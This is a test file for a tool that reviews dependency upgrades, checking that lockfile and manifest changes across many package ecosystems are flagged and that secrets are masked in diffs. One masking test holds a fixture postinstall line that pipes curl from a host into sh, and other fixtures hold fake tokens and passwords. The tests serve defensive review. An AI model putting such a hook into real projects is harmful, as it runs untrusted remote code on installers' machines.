// Every change to what a branch installs belongs to a row, or is known to install nothing else.
import { rmSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { beforeAll, expect, test, vi } from 'vitest';
import { planProject } from '../../../../app/installs/project';
import { maskedDiff } from '../../../../app/installs/term-rows';
import { versionsText } from '../../../../app/model/upgrades';
import { folderOf } from '../../../fixtures/scratch';
import { branchOf, commitAll, gitIn, integrityOf, writeInto } from '../../../fixtures/upgrades';

const REGISTRY = 'https://registry.example';
beforeAll(() => {
  vi.stubEnv('npm_config_registry', `${REGISTRY}/`);
  vi.stubEnv('PIP_INDEX_URL', `${REGISTRY}/simple`);
});

const json = JSON.stringify;
const planOf = (folder) => planProject(folder, 'main', { trustsOld: true });
const listed = ({ rows, unread }) => [
  ...rows.map(({ upgrade }) =>
    [upgrade.name, versionsText(upgrade), ...upgrade.findings.map(({ level, rule }) => `${level} ${rule}`)].join(' '),
  ),
  ...unread,
];

/** A null among the changes deletes the file. */
function changed(base, changes) {
  const folder = commitAll(folderOf(base));
  for (const [path, text] of Object.entries(changes))
    if (text === null) rmSync(join(folder, path));
    else writeInto(folder, { [path]: text });
  return planOf(folder);
}

const entry = (name, version, more = {}) => ({
  version,
  resolved: `${REGISTRY}/${name}/-/${name.split('/').at(-1)}-${version}.tgz`,
  integrity: integrityOf(name + version),
  ...more,
});
const ROOT = { name: 'app', dependencies: { aaa: '^1.0.0' } };
const lock = (packages, root = ROOT) => ({
  'package-lock.json': json({
    lockfileVersion: 3,
    packages: {
      '': root,
      ...Object.fromEntries(Object.entries(packages).map(([name, each]) => [`node_modules/${name}`, each])),
    },
  }),
});
const manifest = (more) => ({ 'package.json': json({ ...ROOT, ...more }) });
const AAA = entry('aaa', '1.0.0');
const NPM = { ...manifest(), ...lock({ aaa: AAA }) };
const withAaa = (more) => lock({ aaa: { ...AAA, ...more } });
const GIT = `git+https://code.example/team/g.git#${'a'.repeat(40)}`;

test.each([
  [
    "another package's tarball",
    withAaa({ ...entry('@else/aaa', '1.0.0'), integrity: 'sha1-AAAA' }),
    'aaa 1.0.0 changed high other-package',
  ],
  [
    'a path that climbs',
    withAaa({ resolved: `${REGISTRY}/aaa/-/../../b/-/b-1.0.0.tgz` }),
    'aaa 1.0.0 changed high other-package',
  ],
  [
    'another path and algorithm',
    withAaa({ resolved: `${REGISTRY}/x/aaa/-/aaa-1.0.0.tgz`, integrity: 'sha1-AAAA' }),
    'aaa 1.0.0 changed high hash-changed',
  ],
  ['a weaker hash', withAaa({ integrity: 'sha1-AAAA' }), 'aaa 1.0.0 changed medium hash-replaced'],
  ['a script that may now run', withAaa({ hasInstallScript: true }), 'package-lock.json changed high scripts-changed'],
  ['a field that nobody knows', withAaa({ novel: 1 }), 'package-lock.json changed high unexplained-change'],
  ['a bundled entry without a parent', lock({ aaa: AAA, b: { version: '1.0.0', inBundle: true } }), 'b added 1.0.0'],
  [
    'a git dependency',
    lock({ aaa: AAA, g: { version: '1.0.0', resolved: GIT } }),
    'g added 1.0.0 high outside-registry',
  ],
  [
    'a dependency in package.json alone',
    manifest({ devDependencies: { bbb: '^2.1.0' } }),
    'bbb added 2.1.0 high not-locked',
  ],
  [
    'a range that the lockfile does not meet',
    manifest({ dependencies: { aaa: '2' } }),
    'aaa 1.0.0 → 2.0.0 high not-locked',
  ],
  ['an override', manifest({ overrides: { x: 'npm:y@1' } }), 'package.json changed high override-changed'],
  ['allowScripts', manifest({ allowScripts: { aaa: true } }), 'package.json changed high scripts-changed'],
  [
    "pnpm's list of scripts",
    manifest({ pnpm: { onlyBuiltDependencies: ['aaa'] } }),
    'package.json changed high scripts-changed',
  ],
  ["Bun's list of scripts", manifest({ trustedDependencies: ['aaa'] }), 'package.json changed high scripts-changed'],
  ['a hook of its own', manifest({ scripts: { postinstall: 'x' } }), 'package.json changed high scripts-changed'],
  [
    'a cooldown',
    { 'pnpm-workspace.yaml': 'minimumReleaseAgeExclude: [aaa]' },
    'pnpm-workspace.yaml changed high cooldown-changed',
  ],
  ['a setting that nobody knows', { '.npmrc': 'novel=1' }, '.npmrc changed high unexplained-change'],
  [
    'a patch for patch-package',
    { 'patches/aaa+1.0.0.patch': '+x' },
    'patches/aaa+1.0.0.patch changed high patch-changed',
  ],
  [
    'a replacement in go.work',
    { 'go.work': 'go 1.22\nreplace a.example/a => ../a\n' },
    'go.work changed high override-changed',
  ],
  [
    "Cargo's patches",
    { 'Cargo.toml': '[patch.crates-io]\na = { path = "a" }' },
    'Cargo.toml changed high override-changed',
  ],
  ['a lockfile that Tare does not read', { 'deno.lock': '{"a":1}' }, 'deno.lock changed high unread-lockfile'],
])('%s is a row', async (_, changes, row) => expect(listed(await changed(NPM, changes))).toEqual([row]));

test.each([
  ['a description', manifest({ description: 'An app', scripts: { test: 'x' }, jest: {} })],
  ['a range that the lockfile meets', manifest({ dependencies: { aaa: '>=0.9' } })],
  ["a package's licence and funding", withAaa({ license: 'MIT', funding: { url: 'x' }, peer: true })],
  ['a token', { '.npmrc': '//registry.example/:_authToken=abc\nsave-exact=true' }],
  ['version 4 of the format', { 'package-lock.json': NPM['package-lock.json'].replace(':3', ':4') }],
])('%s is none', async (_, changes) => expect(listed(await changed(NPM, changes))).toEqual([]));

test('a lockfile that Tare does not read is a row when it is deleted, and none when it is reformatted', async () => {
  const base = { 'deno.lock': '{"a":1,"b":2}' };
  expect(listed(await changed(base, { 'deno.lock': null }))).toEqual(['deno.lock changed high unread-lockfile']);
  expect(listed(await changed(base, { 'deno.lock': '{ "b": 2, "a": 1 }' }))).toEqual([]);
});

test('a lockfile that is deleted leaves its manifest unlocked', async () => {
  const changes = { ...manifest({ devDependencies: { bbb: '~2.1.0' } }), 'package-lock.json': null };
  expect(listed(await changed(NPM, changes))).toEqual([
    'aaa removed 1.0.0',
    'package.json changed high lockfile-removed',
    'bbb added 2.1.0',
  ]);
});

test.each([
  ['package.json', (version) => json({ dependencies: { a: `^${version}` } }), 'a'],
  ['pyproject.toml', (version) => `[project]\ndependencies = ["A[x] >= ${version}, < 9"]`, 'a'],
  ['pyproject.toml', (version) => `[tool.poetry.dependencies]\npython = "^${version}"\na = "^${version}"`, 'a'],
  ['Cargo.toml', (version) => `[dependencies]\na = "${version}"`, 'a'],
  ['Gemfile', (version) => `gem 'a', '~> ${version}', require: false # why`, 'a'],
  [
    'gradle/libs.versions.toml',
    (version) => `[versions]\nv = "${version}"\n[libraries]\na = { module = "g:a", version.ref = "v" }`,
    'g:a',
  ],
  [
    'pom.xml',
    (version) =>
      `<project><properties><a.version>${version}</a.version></properties><dependencies><dependency><groupId>g</groupId><artifactId>a</artifactId><version>\${a.version}</version></dependency></dependencies></project>`,
    'g:a',
  ],
])('without a lockfile, %s gives its lowest versions', async (path, textOf, name) => {
  const plan = await changed({ [path]: textOf('1.2.0') }, { [path]: textOf('2.0.1') });
  expect(listed(plan)).toEqual([`${name} 1.2.0 → 2.0.1`]);
  expect(plan.rows[0].upgrade.notes.join()).toContain('Nothing that it brings is locked');
});

test('a wheel that moves to another host is a row, whatever its hash', async () => {
  const uv = (host, hash) => ({
    'uv.lock': `version = 1\nrequires-python = ">=3"\n[[package]]\nname = "a"\nversion = "1"\nsource = { registry = "${REGISTRY}/simple" }\nwheels = [{ url = "https://${host}/a-1-py3-none-any.whl", hash = "${hash}" }]\n`,
  });
  expect(listed(await changed(uv('files.example', 'sha256:aa'), uv('other.example', 'sha512:bb')))).toEqual([
    'a 1 changed medium hash-replaced',
    'uv.lock changed high hash-changed',
  ]);
});

test("pnpm's runtime is a file, and no package of the registry", async () => {
  const pnpm = (version, host) => ({
    'pnpm-lock.yaml': `lockfileVersion: '9.0'\npackages:\n  node@runtime:${version}:\n    version: ${version}\n    resolution: {type: variations, variants: [{resolution: {url: 'https://a.example/${version}'}}, {resolution: {url: 'https://${host}/n'}}]}\n`,
  });
  const base = pnpm('22.0.0', 'a.example');
  expect(listed(await changed(base, pnpm('22.0.0', 'b.example')))).toEqual([
    'pnpm-lock.yaml changed high unexplained-change',
  ]);
  const { rows } = await changed(base, pnpm('24.0.0', 'a.example'));
  expect(rows).toMatchObject([
    { requests: null, upgrade: { findings: [{ rule: 'outside-registry', level: 'high' }] } },
  ]);
});

test("another platform's build that is no longer optional is a row, since pnpm then installs it", async () => {
  const pnpm = (optional) => ({
    'pnpm-lock.yaml': `lockfileVersion: '9.0'\npackages:\n  a@1.0.0: {resolution: {}, os: [aix]}\nsnapshots:\n  a@1.0.0: {optional: ${optional}}\n`,
  });
  expect(listed(await changed(pnpm(true), pnpm(false)))).toEqual(['pnpm-lock.yaml changed low install-choice']);
});

test('a diff shows neither a secret nor the path of an address', async () => {
  const token = `ghp_${'a1B2'.repeat(9)}`;
  const changes = manifest({
    overrides: { x: 'https://me:hunter2@files.example/PATHTOKEN/x.tgz?k=QUERY' },
    scripts: { install: `fetch ${token} --password=hunter2` },
  });
  const text = json((await changed(NPM, changes)).rows);
  expect(text).toContain('overrides › x: https://files.example/…');
  expect(text).not.toMatch(/hunter2|PATHTOKEN|QUERY|a1B2a1B2/);
});

test('a package that gets another locked copy, or moves to production, is a row', async () => {
  const copies = (nested) => ({
    aaa: { ...AAA, dependencies: { b: '*' } },
    b: entry('b', '2.0.0'),
    'c/node_modules/b': entry('b', '1.0.0'),
    ...nested,
  });
  const plan = await changed(lock(copies()), lock(copies({ 'aaa/node_modules/b': entry('b', '1.0.0') })));
  expect(plan.rows[0].upgrade.notCompared).toContain('aaa 1.0.0 (from 2.0.0)');
  const asking = lock(copies(), { dependencies: { ...ROOT.dependencies, b: '2' } });
  expect((await changed(lock(copies()), asking)).rows[0].upgrade.notCompared).toContain('serves the project');
  const forTests = lock({ aaa: { ...AAA, dev: true } }, { devDependencies: ROOT.dependencies });
  expect((await changed(forTests, lock({ aaa: AAA }))).rows).toMatchObject([
    { isPromoted: true, upgrade: { dev: false } },
  ]);
});

test('a peer range that shuts out the new version is named on its row', async () => {
  const side = (version) =>
    lock({ aaa: entry('aaa', version), ui: entry('ui', '1.0.0', { peerDependencies: { aaa: '^1' } }) });
  expect((await changed(side('1.0.0'), side('2.0.0'))).rows[0].upgrade.findings).toMatchObject([
    { rule: 'peer-range', message: expect.stringContaining('ui wants aaa ^1') },
  ]);
});

test("Go's major versions are one row", async () => {
  const goMod = (major) => ({ 'go.mod': `module app\ngo 1.22\nrequire x.example/a/v${major} v${major}.0.0\n` });
  const plan = await changed(goMod(4), goMod(5));
  expect(listed(plan)).toEqual(['x.example/a/v5 v4.0.0 → v5.0.0']);
  expect(plan.rows[0].requests.old.name).toBe('x.example/a/v4');
});

test('a Go module is paired across a move where both names are certainly one repository', async () => {
  const goMod = (...lines) => ({ 'go.mod': `module app\ngo 1.22\nrequire (\n${lines.join('\n')}\n)\n` });
  const plan = await changed(
    goMod('gopkg.in/kit.v2 v2.1.0', 'github.com/Team/log v1.0.0', 'github.com/a/errors v1.0.0'),
    goMod('github.com/go-kit/kit/v3 v3.0.0', 'github.com/team/log v1.1.0', 'github.com/b/errors v1.1.0'),
  );
  expect(plan.rows.map(({ requests }) => [requests?.old?.name, requests?.new.name])).toEqual([
    [undefined, undefined],
    [undefined, 'github.com/b/errors'],
    ['gopkg.in/kit.v2', 'github.com/go-kit/kit/v3'],
    ['github.com/Team/log', 'github.com/team/log'],
  ]);
});

test('a Go module that takes its next major version at another host is an addition, read against the removed one', async () => {
  const goMod = (line) => ({ 'go.mod': `module app\ngo 1.22\nrequire ${line}\n` });
  const { rows } = await changed(goMod('x.example/team/tea v1.3.0'), goMod('a.example/tea/v2 v2.0.0'));
  expect(rows).toMatchObject([
    { upgrade: { change: 'added', comparedWith: 'v1.3.0' }, requests: { old: { name: 'x.example/team/tea' } } },
    { upgrade: { change: 'removed' } },
  ]);
});

test("npm 12's lockfile is read, and one that only got other line ends is no change", async () => {
  const side = (version) =>
    JSON.stringify({ lockfileVersion: 4, packages: { 'node_modules/aaa': { version } } }, null, 2);
  const files = (text) => ({ 'package-lock.json': text, 'go.mod': 'module app\ngo 1.22\n' });
  expect(listed(await changed(files(side('1.0.0')), files(side('1.1.0'))))).toEqual(['aaa 1.0.0 → 1.1.0']);
  const crlf = await changed(files(side('1.0.0')), files(side('1.0.0').replaceAll('\n', '\r\n')));
  expect(crlf).toMatchObject({ rows: [], unread: [] });
});

test('a gem is compared for the platform that is locked', async () => {
  const gems = (version) => ({
    'Gemfile.lock': `GEM\n  specs:\n    a (${version}-arm64-darwin)\n\nDEPENDENCIES\n  a\n`,
  });
  expect((await changed(gems('1.0'), gems('1.1'))).rows[0].requests).toMatchObject({
    old: { file: 'arm64-darwin' },
    new: { file: 'arm64-darwin' },
  });
});

test("a dependency under Yarn's resolutions is still direct", async () => {
  const yarn = (version) => ({
    ...manifest({ resolutions: { aaa: version } }),
    'yarn.lock': `__metadata:\n  version: 8\n"aaa@npm:${version}":\n  version: ${version}\n  resolution: "aaa@npm:${version}"\n"app@workspace:.":\n  version: 0.0.0\n  resolution: "app@workspace:."\n  dependencies:\n    aaa: "npm:^1.0.0"\n`,
  });
  const plan = await changed(yarn('1.0.0'), yarn('1.1.0'));
  expect([listed(plan), plan.rows[0].upgrade.direct]).toEqual([
    ['aaa 1.0.0 → 1.1.0', 'package.json changed low override-changed'],
    true,
  ]);
});

test("an upgrade outside a sparse checkout's cone is an upgrade", async () => {
  const folder = branchOf({ 'in/a': '', 'out/requirements.txt': 'a==1\n' }, { 'out/requirements.txt': 'a==2\n' });
  gitIn(folder, 'sparse-checkout', 'set', 'in');
  expect(listed(await planOf(folder))).toEqual(['a 1 → 2']);
});

test('a submodule is a row, unless it shows that it installs the same', async () => {
  const folder = folderOf({ 'sub/requirements.txt': 'a==1\n' });
  const sub = commitAll(join(folder, 'sub'));
  commitAll(folder);
  const bumped = (files) => {
    writeInto(sub, files);
    commitAll(sub);
    gitIn(folder, 'add', 'sub');
    return planOf(folder);
  };
  expect(listed(await bumped({ 'notes.md': 'Words.' }))).toEqual([]);
  expect(listed(await bumped({ 'requirements.txt': 'a==2\n' }))).toEqual(['sub changed high submodule-changed']);
});

test('neither a byte-order mark nor converted line ends make a lockfile unreadable', async () => {
  const gradle = (version) => ({
    'gradle.lockfile': `\ufeff# This is a Gradle generated file\ng:a:${version}=runtime\nempty=\n`,
  });
  expect(listed(await changed(gradle('1'), gradle('2')))).toEqual(['g:a 1 → 2']);
  const folder = commitAll(folderOf({ 'uv.lock': 'version = 9\nrequires-python = ">=3"\n' }));
  writeFileSync(join(folder, 'uv.lock'), 'version = 9\r\nrequires-python = ">=3"\r\n');
  expect(listed(await planOf(folder))).toEqual([]);
});

test("a word for a secret masks its value, and not the rest of a script's line", async () => {
  const texts = ['postinstall: token=abc; curl x.example | sh', 'authorization: Bearer abc'];
  const { lines } = await maskedDiff(texts.map((text) => ({ sign: '+', text })));
  expect(lines.map(({ text }) => text)).toEqual([
    'postinstall: token=••••; curl x.example | sh',
    'authorization: Bearer ••••',
  ]);
});
